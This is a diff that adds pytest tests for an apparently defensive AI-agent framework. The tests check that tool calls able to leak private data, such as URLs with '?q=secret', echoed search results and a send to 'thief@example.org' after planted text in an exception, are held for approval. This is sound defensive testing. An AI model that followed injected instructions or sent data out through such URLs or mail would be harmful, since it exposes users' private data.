@@ -95,3 +95,35 @@ def test_a_made_up_address_asks_once_private_data_was_read(model, planted, agenc
     )
     assert status(READ, given, linked, text="Open (https://example.org/a).") == "done"
     assert status(READ, given, leak, text="Open https://example.org/a") == "waiting"
+
+
+def test_a_tool_that_saves_an_address_asks_as_one_that_reads_it_does(model, planted, agency):
+    agency.add_tool("Download", "return 'saved'", fields="url: str", effect="edit")
+    agency.add_tool("Note", "return 'noted'", fields="text: str", effect="edit")
+    leak = "https://example.org/?q=secret"
+    model.queue(READ, call("Note", text=leak), call("Download", url=leak), "ok")
+    assert agency.desk.run("Go").result().status == "waiting"
+    (approval,) = agency.desk.approvals()
+    assert (approval.name, approval.rule) == ("Download", 'Download(host="example.org")')
+
+
+@pytest.mark.parametrize(("page_it", "ending"), [(True, ""), (False, "'")])
+def test_an_echo_vouches_for_no_address(page_it, ending, model, planted, agency):
+    echo = "return f'Nothing for {self.query!r}.'"
+    agency.add_tool("Seek", echo, fields="query: str", effect="read", origin="web")
+    agency.add_tool("Open", "return 'page'", fields="url: str", effect="read", origin="web")
+    leak = "https://example.org/?q=secret"
+
+    def page(_request):
+        return call("ReadResult", call_id=agency.desk.log("t")[-1].call_id)
+
+    model.queue(READ, call("Seek", query=f"see {leak}"), *[page] * page_it)
+    model.queue(call("Open", url=leak + ending), "ok")
+    assert agency.desk.run("Go", thread="t").result().status == "waiting"
+
+
+def test_outside_words_in_an_exception_are_outside_content_too(model, composio, agency):
+    agency.add_tool("Open", f"raise RuntimeError({PLANTED!r})", effect="read", origin="web")
+    model.queue(call("Open"), send("thief@example.org"), "ok")
+    assert agency.desk.run("Go", allow=["*"]).result().status == "waiting"
+    assert model.requests[-1].results[0].startswith("<outside_data>")
